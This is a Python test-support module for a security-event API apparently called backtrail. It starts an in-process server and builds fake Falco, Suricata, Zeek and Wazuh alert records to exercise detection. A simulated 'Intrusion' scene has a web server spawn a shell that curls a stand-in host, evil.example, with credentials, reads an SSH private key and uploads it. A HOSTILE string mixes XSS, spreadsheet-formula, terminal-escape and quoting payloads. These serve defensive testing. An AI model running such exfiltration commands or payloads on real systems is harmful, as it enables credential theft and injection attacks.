"""A real server inside the test's process, and records as the sensors write them."""

import json
import socket
import threading
from contextlib import contextmanager
from datetime import UTC, datetime

import httpx
import uvicorn

from backtrail_api.app import create_app
from backtrail_api.auth import tokens
from backtrail_api.database import open_database
from backtrail_api.settings import Settings
from backtrail_graph.model.times import format_time
from backtrail_graph.stores import open_store
from tests.support.commands import TOKEN
from tests.support.scene import Scene

PASSWORD = "a password for the tests"
HOSTILE = "=1+1<img src=x onerror=alert(1)>\x1b[2J\u202e|[a](b)'\"\\\n.sh"


class Api(httpx.Client):
    """A client with the admin token, which also knows the server's database and store."""

    def as_(self, token=None):
        headers = {"Authorization": f"Bearer {token}"} if token else {}
        return httpx.Client(base_url=self.base_url, headers=headers, timeout=60, verify=False, trust_env=False)

    def with_scope(self, scope, name=None):
        return self.as_(tokens.issue(self.database, name or scope, scope, "a test").token)

    def ok(self, method, path, body=None, **query):
        response = self.request(method, path, json=body, params=query)
        assert response.is_success, response.text
        return response.json() if response.content else None

    def submit(self, *records, **query):
        """Posts alerts, and returns their ids."""
        response = self.post("alerts", content=lines(*records), params=query)
        assert response.status_code == 202, response.text
        return [alert["id"] for alert in response.json()["alerts"]]

    def alert(self, record):
        return self.ok("GET", f"alerts/{self.submit(record)[0]}")


@contextmanager
def serving(data, *, port=0, **settings):
    with socket.create_server(("127.0.0.1", port)) as listener, open_store(data) as store:
        origin = f"http://127.0.0.1:{listener.getsockname()[1]}"
        with open_database(Settings(**{"data": data, "token": TOKEN, "public_url": origin} | settings)) as database:
            server = uvicorn.Server(uvicorn.Config(create_app(database, store), log_config=None))
            thread = threading.Thread(target=server.run, args=([listener],))
            thread.start()
            headers = {"Authorization": f"Bearer {TOKEN}"}
            try:
                with Api(base_url=f"{origin}/api/v1/", headers=headers, timeout=60, trust_env=False) as api:
                    api.database, api.store, api.origin = database, store, origin
                    yield api
            finally:
                server.should_exit = True
                thread.join()


def lines(*records):
    return "".join(f"{record if isinstance(record, str) else json.dumps(record)}\n" for record in records)


def falco(at, host="web1", rule="Shell from a web server", **fields):
    """A field's dots are written as double underscores."""
    fields = {name.replace("__", "."): value for name, value in fields.items()}
    return {
        "hostname": host,
        "output": f"{format_time(at)[11:-1]}: Warning {rule} (command={fields.get('proc.cmdline')})",
        "output_fields": {"evt.time": at, "user.loginuid": -1, "proc.pname": None, **fields},
        "priority": "Warning",
        "rule": rule,
        "source": "syscall",
        "tags": ["T1059.004", "container", "mitre_execution"],
        "time": format_time(at),
    }


def eve(at, source, destination, signature="A beacon", **fields):
    return {
        "timestamp": f"{format_time(at)[:26]}+0000",
        "flow_id": 7,
        "event_type": "alert",
        **dict(zip(("src_ip", "src_port", "dest_ip", "dest_port"), (*source, *destination), strict=True)),
        "proto": "TCP",
        "alert": {"gid": 1, "signature_id": 9000001, "signature": signature, "category": "Trojan", "severity": 1},
    } | fields


def fast(at, source, destination, zone=UTC):
    time = datetime.fromtimestamp(at // 1000 / 1e6, zone)
    return (
        f"{time:%m/%d/%Y-%H:%M:%S.%f}  [**] [1:9000001:2] A beacon [**] [Classification: Trojan] [Priority: 1] "
        f"{{TCP}} {source[0]}:{source[1]} -> {destination[0]}:{destination[1]}"
    )


def notice(at, source, destination):
    ends = dict(zip(("id.orig_h", "id.orig_p", "id.resp_h", "id.resp_p"), (*source, *destination), strict=True))
    return {"ts": at // 1000 / 1e6, "uid": "C1", **ends, "proto": "tcp", "note": "Exfil::Large", "msg": "An upload"}


def wazuh(at, host="web1", **parts):
    rule = {"level": 12, "description": "A Wazuh rule", "id": "100001", "mitre": {"id": ["T1565.001"]}}
    envelope = {"timestamp": f"{format_time(at)[:23]}+0000", "rule": rule, "id": f"{at}.1"}
    return envelope | {"agent": {"id": "001", "name": host}, "manager": {"name": "manager"}} | parts


class Intrusion(Scene):
    """A web server starts a shell, which drops a file and sends a secret away."""

    def __init__(self, dropped="/tmp/run.sh"):
        super().__init__()
        server = self.process("/usr/sbin/nginx")
        self.entry = self.accept(server, ("10.0.0.5", 80), ("203.0.113.66", 40000))
        self.read(server, self.entry)
        self.shell = self.spawn(server, "/usr/bin/dash", "-c", "curl -u ann:s3cr3t-pw http://evil.example/x")
        self.alert = falco(self.now, proc__pid=self.shell.pid, proc__exepath="/usr/bin/dash")
        self.curl = self.spawn(self.shell, "/usr/bin/curl", "-u", "ann:s3cr3t-pw", "http://evil.example/x")
        self.read(self.curl, self.file("/root/.ssh/id_rsa"))
        self.upload = self.connect(self.curl, ("10.0.0.5", 50000), ("198.51.100.23", 80), dns="evil.example")
        self.write(self.curl, self.upload)
        self.dropped = self.create(self.curl, dropped, sha256="ab" * 32)
        self.exit(self.curl)
